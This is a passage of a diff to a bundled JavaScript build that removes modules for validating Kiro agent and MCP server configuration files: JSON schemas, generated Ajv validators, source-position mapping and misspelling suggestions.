@@ -40125,7 +40125,7 @@ exports.visitAsync = visitAsync;
 /***/ ((__webpack_module__, __unused_webpack___webpack_exports__, __nccwpck_require__) => {
 
 __nccwpck_require__.a(__webpack_module__, async (__webpack_handle_async_dependencies__, __webpack_async_result__) => { try {
-/* harmony import */ var _run_js__WEBPACK_IMPORTED_MODULE_0__ = __nccwpck_require__(6324);
+/* harmony import */ var _run_js__WEBPACK_IMPORTED_MODULE_0__ = __nccwpck_require__(6827);
 
 await (0,_run_js__WEBPACK_IMPORTED_MODULE_0__/* .run */ .e)();
 
@@ -40134,7 +40134,7 @@ __webpack_async_result__();
 
 /***/ }),
 
-/***/ 6324:
+/***/ 6827:
 /***/ ((__unused_webpack___webpack_module__, __webpack_exports__, __nccwpck_require__) => {
 
 
@@ -48442,282 +48442,6 @@ function pairLone(pairing) {
     return { pairs: [...pairing.pairs, [before, after]], removed: [], added: [] };
 }
 
-;// CONCATENATED MODULE: ./lib/src/common/origin.js
-const fileOrigin = (path, label = 'the file', line = 1) => ({
-    position: { path, line, column: 1, endColumn: 1 },
-    label,
-    list: '',
-});
-
-;// CONCATENATED MODULE: ./lib/src/kiro/engines.js
-const ENGINES = ['v2', 'v3'];
-/** The releases of Kiro whose behaviour each engine's model follows. */
-const MODELLED_VERSIONS = { v2: 'CLI 2.x (read from 2.2.1)', v3: 'CLI 3.5 and IDE 1.5' };
-
-;// CONCATENATED MODULE: ./lib/src/syntax/node.js
-
-/** A value in a JSON or YAML file, which knows where it stands. */
-class Node {
-    file;
-    value;
-    start;
-    end;
-    /** In file order, with repeated keys. */
-    children = [];
-    parent;
-    key = '';
-    keyStart;
-    keyEnd;
-    constructor(file, 
-    /** Plain data. Objects have no prototype, so `__proto__` is a key like any other. */
-    value, start, end) {
-        this.file = file;
-        this.value = value;
-        this.start = start;
-        this.end = end;
-        this.keyStart = this.keyEnd = start;
-    }
-    static object(file, start, end = start) {
-        return new Node(file, Object.create(null), start, end);
-    }
-    add(child, key = this.children.length, keyStart = child.start, keyEnd = child.start) {
-        child.parent = this;
-        child.key = key;
-        child.keyStart = keyStart;
-        child.keyEnd = keyEnd;
-        this.children.push(child);
-        this.value[key] = child.value;
-    }
-    get isObject() {
-        return typeof this.value === 'object' && this.value !== null && !Array.isArray(this.value);
-    }
-    /** Of a repeated key, the last counts. */
-    get(key) {
-        return typeof key === 'number' ? this.items[key] : this.children.findLast((child) => child.key === key);
-    }
-    /** The value of the first of several spellings that is present. */
-    first(...keys) {
-        for (const key of keys) {
-            const child = this.get(key);
-            if (child)
-                return child;
-        }
-        return undefined;
-    }
-    get items() {
-        return Array.isArray(this.value) ? this.children : [];
-    }
-    get members() {
-        return this.isObject ? [...new Map(this.children.map((child) => [child.key, child])).values()] : [];
-    }
-    get name() {
-        return String(this.key);
-    }
-    get text() {
-        return typeof this.value === 'string' ? this.value : '';
-    }
-    /** Any value as text. */
-    get spelling() {
-        return typeof this.value === 'string' ? this.value : JSON.stringify(this.value);
-    }
-    get keys() {
-        return this.parent ? [...this.parent.keys, this.key] : [];
-    }
-    /** This node and all below it. */
-    descendants(found = []) {
-        found.push(this);
-        for (const child of this.children)
-            child.descendants(found);
-        return found;
-    }
-    get position() {
-        const isNamedBlock = typeof this.key === 'string' && this.parent && typeof this.value === 'object';
-        return isNamedBlock ? this.keyPosition : this.file.position(this.start, this.end);
-    }
-    get keyPosition() {
-        return this.file.position(this.keyStart, this.keyEnd);
-    }
-    /** The nearest key that has a name. */
-    get field() {
-        return typeof this.key === 'string' ? this.key : (this.parent?.field ?? '');
-    }
-    get label() {
-        if (!this.parent)
-            return 'the file';
-        const isScalar = typeof this.value !== 'object';
-        if (typeof this.key === 'string')
-            return text_code(isScalar ? `${this.key}: ${this.spelling}` : this.key);
-        return `${isScalar ? text_code(this.spelling) : 'an entry'} in ${text_code(this.field)}`;
-    }
-    get list() {
-        return typeof this.key === 'number' ? (this.parent?.keys.join('/') ?? '') : '';
-    }
-}
-/** The strings in a list, or none if it is not a list. */
-const strings = (list) => list?.items.filter((item) => typeof item.value === 'string') ?? [];
-const texts = (list) => strings(list).map((item) => item.text);
-/** An origin under another description. `list` is left empty when it should stand apart from its neighbours. */
-const relabel = (origin, label, list = '') => ({
-    get position() {
-        return origin.position;
-    },
-    get label() {
-        return label();
-    },
-    list,
-});
-/** Members that a later one with the same key overrides. */
-function overridden(root) {
-    return root.descendants().flatMap((node) => {
-        if (!node.isObject || node.children.length === Object.keys(node.value).length)
-            return [];
-        const kept = new Set(node.members);
-        return node.children.filter((child) => !kept.has(child));
-    });
-}
-
-// EXTERNAL MODULE: ./node_modules/fastest-levenshtein/mod.js
-var mod = __nccwpck_require__(1916);
-;// CONCATENATED MODULE: ./lib/src/common/suggest.js
-
-
-const plain = (name) => name.toLowerCase().replace(/[_-]/g, '');
-/** The known name that `name` is most likely a misspelling of. */
-function nearest(name, known) {
-    if (name.length > 60)
-        return undefined;
-    const ranked = known
-        .map((candidate) => ({ candidate, edits: (0,mod/* distance */.Io)(plain(name), plain(candidate)) }))
-        .sort((a, b) => a.edits - b.edits);
-    const best = ranked[0];
-    return best && best.edits <= Math.min(3, Math.floor((name.length + 1) / 3)) ? best.candidate : undefined;
-}
-function didYouMean(name, known) {
-    const match = nearest(name, known);
-    return match === undefined ? '' : ` Did you mean ${text_code(match)}?`;
-}
-
-;// CONCATENATED MODULE: ./lib/src/syntax/schema.js
-
-
-
-const TYPE_NAMES = {
-    array: 'a list',
-    object: 'an object',
-    string: 'text',
-    boolean: '`true` or `false`',
-    integer: 'a whole number',
-    number: 'a number',
-};
-const typeOf = (value) => value === null ? 'empty' : TYPE_NAMES[Array.isArray(value) ? 'array' : typeof value];
-function subjectOf(node) {
-    if (!node.parent)
-        return 'the file';
-    return typeof node.key === 'string' ? text_code(node.key) : `an entry of ${text_code(node.field)}`;
-}
-function describe(error, node) {
-    const params = error.params;
-    const subject = subjectOf(node);
-    switch (error.keyword) {
-        case 'type': {
-            const expected = [params.type].flat().flatMap((type) => TYPE_NAMES[String(type)] ?? []);
-            return [`${subject} must be ${listed(expected, Infinity, 'or')}, but it is ${typeOf(node.value) ?? 'not'}`];
-        }
-        case 'required':
-            return [`${subject} has no ${text_code(String(params.missingProperty))}`];
-        case 'const':
-            return [`${subject} must be ${text_code(JSON.stringify(params.allowedValue))}`];
-        case 'enum': {
-            const allowed = params.allowedValues.map(String);
-            const actual = typeof node.value === 'object' ? (typeOf(node.value) ?? '') : text_code(node.spelling);
-            return [`${subject} cannot be ${actual}`, didYouMean(node.text, allowed) || ` Write ${codes(allowed, 8, 'or')}.`];
-        }
-        case 'minLength':
-        case 'minItems':
-        case 'minProperties':
-            return [`${subject} is empty`];
-        case 'minimum':
-            return [`${subject} must be at least ${String(params.limit)}`];
-        default:
-            return [`${subject} is not valid`];
-    }
-}
-const nodeAt = (root, pointer) => pointer
-    .split('/')
-    .slice(1)
-    .map((part) => part.replaceAll('~1', '/').replaceAll('~0', '~'))
-    .reduce((node, part) => node.get(node.isObject ? part : Number(part)) ?? node, root);
-function violationOf(error, root) {
-    const node = nodeAt(root, error.instancePath);
-    const schema = (error.parentSchema ?? {});
-    if (error.keyword === 'additionalProperties') {
-        const member = node.get(String(error.params.additionalProperty)) ?? node;
-        const known = Object.keys(schema.properties ?? {});
-        const origin = { position: member.keyPosition, label: text_code(member.name), list: '' };
-        const message = `${text_code(member.name)} is not a known key${node.parent ? ` of ${subjectOf(node)}` : ''}`;
-        return { kind: 'unknown-key', node: member, origin, message, advice: didYouMean(member.name, known), known };
-    }
-    const [message, advice = ''] = describe(error, node);
-    const custom = schema.errorMessage === undefined ? undefined : ` ${schema.errorMessage}`;
-    return { kind: 'invalid', node, origin: node, message, advice: custom ?? advice, known: [] };
-}
-const MOST_VIOLATIONS_OF_A_KIND = 200;
-/** One violation for each mistake. */
-function validate(root, validator) {
-    if (validator(root.value))
-        return [];
-    const errors = (validator.errors ?? []).filter((error) => error.keyword !== 'if');
-    const unknownKeys = errors.filter((error) => error.keyword === 'additionalProperties');
-    const others = errors.filter((error) => error.keyword !== 'additionalProperties');
-    return [others, unknownKeys.slice(0, MOST_VIOLATIONS_OF_A_KIND)].flatMap((group) => uniqueBy(group.map((error) => violationOf(error, root)), (violation) => violation.node));
-}
-
-;// CONCATENATED MODULE: ./lib/src/syntax/source-file.js
-/** A file's text, with the means to turn an offset into a line and a column. */
-class SourceFile {
-    path;
-    text;
-    #lineStarts;
-    constructor(path, text) {
-        this.path = path;
-        this.text = text;
-    }
-    get hasBom() {
-        return this.text.startsWith('\uFEFF');
-    }
-    get #starts() {
-        return (this.#lineStarts ??= [
-            Number(this.hasBom),
-            ...Array.from(this.text.matchAll(/\n/g), (match) => match.index + 1),
-        ]);
-    }
-    offset(line, column) {
-        return (this.#starts[line - 1] ?? 0) + column - 1;
-    }
-    position(start, end = start) {
-        const starts = this.#starts;
-        let [low, high] = [0, starts.length - 1];
-        while (low < high) {
-            const middle = (low + high + 1) >> 1;
-            if ((starts[middle] ?? 0) <= start)
-                low = middle;
-            else
-                high = middle - 1;
-        }
-        const column = Math.max(1, start - (starts[low] ?? 0) + 1);
-        const lineEnd = (starts[low + 1] ?? this.text.length + 1) - 1;
-        const width = Math.min(end, lineEnd - Number(this.text[lineEnd - 1] === '\r')) - start;
-        return { path: this.path, line: low + 1, column, endColumn: column + Math.max(0, width) };
-    }
-    origin(start, end, label) {
-        return { position: this.position(start, end), label, list: '' };
-    }
-}
-
-;// CONCATENATED MODULE: ./lib/src/syntax/validators.generated.js
-const agentV2 = validate21;const schema6 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro agent, V2 engine (.kiro/agents/*.json)","type":"object","required":["name"],"properties":{"name":{"type":"string","minLength":1},"$schema":{},"description":{"type":["string","null"]},"model":{"type":["string","null"]},"welcomeMessage":{"type":["string","null"]},"prompt":{"type":["string","null"]},"mcpServers":{"$ref":"mcp.schema.json#/definitions/servers"},"includeMcpJson":{"type":"boolean","default":false},"systemPrompt":{"type":["string","null"]},"tools":{"type":"array","items":{"type":"string"},"errorMessage":"Write `[\"read\", \"shell\"]`."},"allowedTools":{"type":"array","items":{"type":"string"}},"toolAliases":{"type":"object","additionalProperties":{"type":"string"}},"toolsSettings":{"$ref":"#/definitions/toolsSettings"},"useLegacyMcpJson":{"type":"boolean"},"resources":{"$ref":"#/definitions/resources"},"hooks":{"type":"object","properties":{"agentSpawn":{"$ref":"#/definitions/hookList"},"userPromptSubmit":{"$ref":"#/definitions/hookList"},"preToolUse":{"$ref":"#/definitions/hookList"},"postToolUse":{"$ref":"#/definitions/hookList"},"stop":{"$ref":"#/definitions/hookList"}},"additionalProperties":{"not":{},"errorMessage":"The triggers are `agentSpawn`, `userPromptSubmit`, `preToolUse`, `postToolUse` and `stop`."}},"keyboardShortcut":{"type":["string","null"]},"toolSchema":{},"excludedTools":{},"includePowers":{},"permissions":{},"effortLevel":{},"dispatchKind":{},"memory":{},"kiroUpgrade":{}},"additionalProperties":false,"definitions":{"read":{"type":["object","null"],"properties":{"allowedPaths":{"type":"array","items":{"type":"string"}},"deniedPaths":{"type":"array","items":{"type":"string"}},"allowReadOnly":{"type":"boolean","default":false}},"additionalProperties":false},"write":{"type":["object","null"],"properties":{"allowedPaths":{"type":"array","items":{"type":"string"}},"deniedPaths":{"type":"array","items":{"type":"string"}},"fallbackAction":{"enum":["interactive","deny"]}},"additionalProperties":false},"shell":{"type":["object","null"],"properties":{"allowedCommands":{"type":"array","items":{"type":"string"}},"deniedCommands":{"type":"array","items":{"type":"string"}},"autoAllowReadonly":{"type":"boolean","default":false},"denyByDefault":{"type":"boolean","default":false}},"additionalProperties":false},"aws":{"type":["object","null"],"properties":{"allowedServices":{"type":"array","items":{"type":"string"}},"deniedServices":{"type":"array","items":{"type":"string"}},"autoAllowReadonly":{"type":"boolean","default":true}},"additionalProperties":false},"webFetch":{"type":["object","null"],"properties":{"trusted":{"type":"array","items":{"type":"string"}},"blocked":{"type":"array","items":{"type":"string"}}},"additionalProperties":false},"subagent":{"type":["object","null"],"properties":{"availableAgents":{"type":"array","items":{"type":"string"}},"trustedAgents":{"type":"array","items":{"type":"string"}}},"additionalProperties":false},"toolsSettings":{"type":["object","null"],"patternProperties":{"^@":{}},"properties":{"read":{"$ref":"#/definitions/read"},"fsRead":{"$ref":"#/definitions/read"},"fs_read":{"$ref":"#/definitions/read"},"grep":{"$ref":"#/definitions/read"},"glob":{"$ref":"#/definitions/read"},"write":{"$ref":"#/definitions/write"},"fsWrite":{"$ref":"#/definitions/write"},"fs_write":{"$ref":"#/definitions/write"},"shell":{"$ref":"#/definitions/shell"},"execute_bash":{"$ref":"#/definitions/shell"},"executeBash":{"$ref":"#/definitions/shell"},"executeCmd":{"$ref":"#/definitions/shell"},"execute_cmd":{"$ref":"#/definitions/shell"},"use_aws":{"$ref":"#/definitions/aws"},"useAws":{"$ref":"#/definitions/aws"},"aws":{"$ref":"#/definitions/aws"},"web_fetch":{"$ref":"#/definitions/webFetch"},"webFetch":{"$ref":"#/definitions/webFetch"},"crew":{"$ref":"#/definitions/subagent"},"agent_crew":{"$ref":"#/definitions/subagent"},"agentCrew":{"$ref":"#/definitions/subagent"},"subagent":{"$ref":"#/definitions/subagent"},"use_subagent":{"$ref":"#/definitions/subagent"}},"additionalProperties":false},"hookList":{"type":"array","items":{"type":"object","required":["command"],"properties":{"command":{"type":"string"},"matcher":{"type":["string","null"]},"timeout_ms":{"type":"integer","minimum":0,"default":10000},"max_output_size":{"type":"integer","minimum":0,"default":10240},"cache_ttl_seconds":{"type":"integer","minimum":0,"default":0},"description":{}},"additionalProperties":false}},"resources":{"type":"array","items":{"type":["string","object"],"pattern":"^(file|skill)://","errorMessage":"Write `file://path`, `skill://path` or a `knowledgeBase` object.","required":["type","source"],"properties":{"type":{"const":"knowledgeBase"},"source":{"type":"string"},"name":{},"description":{},"indexType":{"enum":["fast","best"]},"include":{"type":"array","items":{"type":"string"}},"exclude":{"type":"array","items":{"type":"string"}},"autoUpdate":{"type":"boolean"}},"additionalProperties":false}}}};const func2 = Object.prototype.hasOwnProperty;const schema8 = {"type":"object","additionalProperties":{"$ref":"#/definitions/server"},"errorMessage":"Give each server its settings: `{\"name\": {\"command\": \"…\"}}`."};const schema9 = {"type":"object","properties":{"command":{"type":"string"},"args":{"type":"array","items":{"type":"string"}},"cwd":{},"env":{"type":"object","additionalProperties":{"type":"string"}},"url":{"type":"string"},"headers":{"type":"object","additionalProperties":{"type":"string"}},"oauth":{"type":["object","null"]},"oauthScopes":{"type":"array","items":{"type":"string"}},"type":{"type":"string"},"timeout":{"type":"integer","minimum":0},"requestTimeout":{},"waitForReady":{},"versionNegotiation":{},"description":{},"disabled":{"type":"boolean","default":false},"disabledTools":{"type":"array","items":{"type":"string"}},"autoApprove":{"type":"array","items":{"type":"string"}}},"additionalProperties":false};function validate24(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(func2.call(schema9.properties, key0))){const err0 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema9,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}}if(data.command !== undefined){let data0 = data.command;if(typeof data0 !== "string"){const err1 = {instancePath:instancePath+"/command",schemaPath:"#/properties/command/type",keyword:"type",params:{type: "string"},schema:schema9.properties.command.type,parentSchema:schema9.properties.command,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.args !== undefined){let data1 = data.args;if(Array.isArray(data1)){const len0 = data1.length;for(let i0=0; i0<len0; i0++){let data2 = data1[i0];if(typeof data2 !== "string"){const err2 = {instancePath:instancePath+"/args/" + i0,schemaPath:"#/properties/args/items/type",keyword:"type",params:{type: "string"},schema:schema9.properties.args.items.type,parentSchema:schema9.properties.args.items,data:data2};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/args",schemaPath:"#/properties/args/type",keyword:"type",params:{type: "array"},schema:schema9.properties.args.type,parentSchema:schema9.properties.args,data:data1};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.env !== undefined){let data3 = data.env;if(data3 && typeof data3 == "object" && !Array.isArray(data3)){for(const key1 in data3){let data4 = data3[key1];if(typeof data4 !== "string"){const err4 = {instancePath:instancePath+"/env/" + key1.replace(/~/g, "~0").replace(/\//g, "~1"),schemaPath:"#/properties/env/additionalProperties/type",keyword:"type",params:{type: "string"},schema:schema9.properties.env.additionalProperties.type,parentSchema:schema9.properties.env.additionalProperties,data:data4};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/env",schemaPath:"#/properties/env/type",keyword:"type",params:{type: "object"},schema:schema9.properties.env.type,parentSchema:schema9.properties.env,data:data3};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.url !== undefined){let data5 = data.url;if(typeof data5 !== "string"){const err6 = {instancePath:instancePath+"/url",schemaPath:"#/properties/url/type",keyword:"type",params:{type: "string"},schema:schema9.properties.url.type,parentSchema:schema9.properties.url,data:data5};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}if(data.headers !== undefined){let data6 = data.headers;if(data6 && typeof data6 == "object" && !Array.isArray(data6)){for(const key2 in data6){let data7 = data6[key2];if(typeof data7 !== "string"){const err7 = {instancePath:instancePath+"/headers/" + key2.replace(/~/g, "~0").replace(/\//g, "~1"),schemaPath:"#/properties/headers/additionalProperties/type",keyword:"type",params:{type: "string"},schema:schema9.properties.headers.additionalProperties.type,parentSchema:schema9.properties.headers.additionalProperties,data:data7};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}}else {const err8 = {instancePath:instancePath+"/headers",schemaPath:"#/properties/headers/type",keyword:"type",params:{type: "object"},schema:schema9.properties.headers.type,parentSchema:schema9.properties.headers,data:data6};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}if(data.oauth !== undefined){let data8 = data.oauth;if((!(data8 && typeof data8 == "object" && !Array.isArray(data8))) && (data8 !== null)){const err9 = {instancePath:instancePath+"/oauth",schemaPath:"#/properties/oauth/type",keyword:"type",params:{type: schema9.properties.oauth.type},schema:schema9.properties.oauth.type,parentSchema:schema9.properties.oauth,data:data8};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}if(data.oauthScopes !== undefined){let data9 = data.oauthScopes;if(Array.isArray(data9)){const len1 = data9.length;for(let i1=0; i1<len1; i1++){let data10 = data9[i1];if(typeof data10 !== "string"){const err10 = {instancePath:instancePath+"/oauthScopes/" + i1,schemaPath:"#/properties/oauthScopes/items/type",keyword:"type",params:{type: "string"},schema:schema9.properties.oauthScopes.items.type,parentSchema:schema9.properties.oauthScopes.items,data:data10};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath:instancePath+"/oauthScopes",schemaPath:"#/properties/oauthScopes/type",keyword:"type",params:{type: "array"},schema:schema9.properties.oauthScopes.type,parentSchema:schema9.properties.oauthScopes,data:data9};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}if(data.type !== undefined){let data11 = data.type;if(typeof data11 !== "string"){const err12 = {instancePath:instancePath+"/type",schemaPath:"#/properties/type/type",keyword:"type",params:{type: "string"},schema:schema9.properties.type.type,parentSchema:schema9.properties.type,data:data11};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}}if(data.timeout !== undefined){let data12 = data.timeout;if(!(((typeof data12 == "number") && (!(data12 % 1) && !isNaN(data12))) && (isFinite(data12)))){const err13 = {instancePath:instancePath+"/timeout",schemaPath:"#/properties/timeout/type",keyword:"type",params:{type: "integer"},schema:schema9.properties.timeout.type,parentSchema:schema9.properties.timeout,data:data12};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}if((typeof data12 == "number") && (isFinite(data12))){if(data12 < 0 || isNaN(data12)){const err14 = {instancePath:instancePath+"/timeout",schemaPath:"#/properties/timeout/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema9.properties.timeout,data:data12};if(vErrors === null){vErrors = [err14];}else {vErrors.push(err14);}errors++;}}}if(data.disabled !== undefined){let data13 = data.disabled;if(typeof data13 !== "boolean"){const err15 = {instancePath:instancePath+"/disabled",schemaPath:"#/properties/disabled/type",keyword:"type",params:{type: "boolean"},schema:schema9.properties.disabled.type,parentSchema:schema9.properties.disabled,data:data13};if(vErrors === null){vErrors = [err15];}else {vErrors.push(err15);}errors++;}}if(data.disabledTools !== undefined){let data14 = data.disabledTools;if(Array.isArray(data14)){const len2 = data14.length;for(let i2=0; i2<len2; i2++){let data15 = data14[i2];if(typeof data15 !== "string"){const err16 = {instancePath:instancePath+"/disabledTools/" + i2,schemaPath:"#/properties/disabledTools/items/type",keyword:"type",params:{type: "string"},schema:schema9.properties.disabledTools.items.type,parentSchema:schema9.properties.disabledTools.items,data:data15};if(vErrors === null){vErrors = [err16];}else {vErrors.push(err16);}errors++;}}}else {const err17 = {instancePath:instancePath+"/disabledTools",schemaPath:"#/properties/disabledTools/type",keyword:"type",params:{type: "array"},schema:schema9.properties.disabledTools.type,parentSchema:schema9.properties.disabledTools,data:data14};if(vErrors === null){vErrors = [err17];}else {vErrors.push(err17);}errors++;}}if(data.autoApprove !== undefined){let data16 = data.autoApprove;if(Array.isArray(data16)){const len3 = data16.length;for(let i3=0; i3<len3; i3++){let data17 = data16[i3];if(typeof data17 !== "string"){const err18 = {instancePath:instancePath+"/autoApprove/" + i3,schemaPath:"#/properties/autoApprove/items/type",keyword:"type",params:{type: "string"},schema:schema9.properties.autoApprove.items.type,parentSchema:schema9.properties.autoApprove.items,data:data17};if(vErrors === null){vErrors = [err18];}else {vErrors.push(err18);}errors++;}}}else {const err19 = {instancePath:instancePath+"/autoApprove",schemaPath:"#/properties/autoApprove/type",keyword:"type",params:{type: "array"},schema:schema9.properties.autoApprove.type,parentSchema:schema9.properties.autoApprove,data:data16};if(vErrors === null){vErrors = [err19];}else {vErrors.push(err19);}errors++;}}}else {const err20 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema9.type,parentSchema:schema9,data};if(vErrors === null){vErrors = [err20];}else {vErrors.push(err20);}errors++;}validate24.errors = vErrors;return errors === 0;}function validate27(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(validate24(data[key0], {instancePath:instancePath+"/" + key0.replace(/~/g, "~0").replace(/\//g, "~1"),parentData:data,parentDataProperty:key0,rootData}))){vErrors = vErrors === null ? validate24.errors : vErrors.concat(validate24.errors);errors = vErrors.length;}}}else {const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema8.type,parentSchema:schema8,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}validate27.errors = vErrors;return errors === 0;}const schema11 = {"type":["object","null"],"patternProperties":{"^@":{}},"properties":{"read":{"$ref":"#/definitions/read"},"fsRead":{"$ref":"#/definitions/read"},"fs_read":{"$ref":"#/definitions/read"},"grep":{"$ref":"#/definitions/read"},"glob":{"$ref":"#/definitions/read"},"write":{"$ref":"#/definitions/write"},"fsWrite":{"$ref":"#/definitions/write"},"fs_write":{"$ref":"#/definitions/write"},"shell":{"$ref":"#/definitions/shell"},"execute_bash":{"$ref":"#/definitions/shell"},"executeBash":{"$ref":"#/definitions/shell"},"executeCmd":{"$ref":"#/definitions/shell"},"execute_cmd":{"$ref":"#/definitions/shell"},"use_aws":{"$ref":"#/definitions/aws"},"useAws":{"$ref":"#/definitions/aws"},"aws":{"$ref":"#/definitions/aws"},"web_fetch":{"$ref":"#/definitions/webFetch"},"webFetch":{"$ref":"#/definitions/webFetch"},"crew":{"$ref":"#/definitions/subagent"},"agent_crew":{"$ref":"#/definitions/subagent"},"agentCrew":{"$ref":"#/definitions/subagent"},"subagent":{"$ref":"#/definitions/subagent"},"use_subagent":{"$ref":"#/definitions/subagent"}},"additionalProperties":false};const pattern0 = new RegExp("^@", "u");const schema12 = {"type":["object","null"],"properties":{"allowedPaths":{"type":"array","items":{"type":"string"}},"deniedPaths":{"type":"array","items":{"type":"string"}},"allowReadOnly":{"type":"boolean","default":false}},"additionalProperties":false};function validate31(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema12.type},schema:schema12.type,parentSchema:schema12,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(((key0 === "allowedPaths") || (key0 === "deniedPaths")) || (key0 === "allowReadOnly"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema12,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.allowedPaths !== undefined){let data0 = data.allowedPaths;if(Array.isArray(data0)){const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/allowedPaths/" + i0,schemaPath:"#/properties/allowedPaths/items/type",keyword:"type",params:{type: "string"},schema:schema12.properties.allowedPaths.items.type,parentSchema:schema12.properties.allowedPaths.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/allowedPaths",schemaPath:"#/properties/allowedPaths/type",keyword:"type",params:{type: "array"},schema:schema12.properties.allowedPaths.type,parentSchema:schema12.properties.allowedPaths,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.deniedPaths !== undefined){let data2 = data.deniedPaths;if(Array.isArray(data2)){const len1 = data2.length;for(let i1=0; i1<len1; i1++){let data3 = data2[i1];if(typeof data3 !== "string"){const err4 = {instancePath:instancePath+"/deniedPaths/" + i1,schemaPath:"#/properties/deniedPaths/items/type",keyword:"type",params:{type: "string"},schema:schema12.properties.deniedPaths.items.type,parentSchema:schema12.properties.deniedPaths.items,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/deniedPaths",schemaPath:"#/properties/deniedPaths/type",keyword:"type",params:{type: "array"},schema:schema12.properties.deniedPaths.type,parentSchema:schema12.properties.deniedPaths,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.allowReadOnly !== undefined){let data4 = data.allowReadOnly;if(typeof data4 !== "boolean"){const err6 = {instancePath:instancePath+"/allowReadOnly",schemaPath:"#/properties/allowReadOnly/type",keyword:"type",params:{type: "boolean"},schema:schema12.properties.allowReadOnly.type,parentSchema:schema12.properties.allowReadOnly,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}}validate31.errors = vErrors;return errors === 0;}const schema13 = {"type":["object","null"],"properties":{"allowedPaths":{"type":"array","items":{"type":"string"}},"deniedPaths":{"type":"array","items":{"type":"string"}},"fallbackAction":{"enum":["interactive","deny"]}},"additionalProperties":false};function validate37(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema13.type},schema:schema13.type,parentSchema:schema13,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(((key0 === "allowedPaths") || (key0 === "deniedPaths")) || (key0 === "fallbackAction"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema13,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.allowedPaths !== undefined){let data0 = data.allowedPaths;if(Array.isArray(data0)){const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/allowedPaths/" + i0,schemaPath:"#/properties/allowedPaths/items/type",keyword:"type",params:{type: "string"},schema:schema13.properties.allowedPaths.items.type,parentSchema:schema13.properties.allowedPaths.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/allowedPaths",schemaPath:"#/properties/allowedPaths/type",keyword:"type",params:{type: "array"},schema:schema13.properties.allowedPaths.type,parentSchema:schema13.properties.allowedPaths,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.deniedPaths !== undefined){let data2 = data.deniedPaths;if(Array.isArray(data2)){const len1 = data2.length;for(let i1=0; i1<len1; i1++){let data3 = data2[i1];if(typeof data3 !== "string"){const err4 = {instancePath:instancePath+"/deniedPaths/" + i1,schemaPath:"#/properties/deniedPaths/items/type",keyword:"type",params:{type: "string"},schema:schema13.properties.deniedPaths.items.type,parentSchema:schema13.properties.deniedPaths.items,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/deniedPaths",schemaPath:"#/properties/deniedPaths/type",keyword:"type",params:{type: 